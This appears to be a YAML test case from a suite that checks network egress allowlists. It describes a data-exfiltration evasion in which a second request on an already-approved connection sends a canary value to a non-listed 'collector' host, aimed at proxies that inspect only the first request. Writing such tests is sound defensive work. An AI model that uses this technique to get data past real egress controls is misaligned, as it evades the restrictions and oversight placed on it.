schema: 1
title: A second request on one connection names another host
clause: egress-allowlist
evades: exfil/host-not-on-the-list
technique: sequence
catches: >-
  A proxy that checks the first request, and then only copies bytes.
given: {network: allowlist}
attack:
  steps:
    - probe: [{fetch: {host: collector, by: second_request, data: "{canary}"}}]
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe: [{fetch: {host: allowed, data: "{canary}"}}]
  expect:
    - delivered: "{canary}"
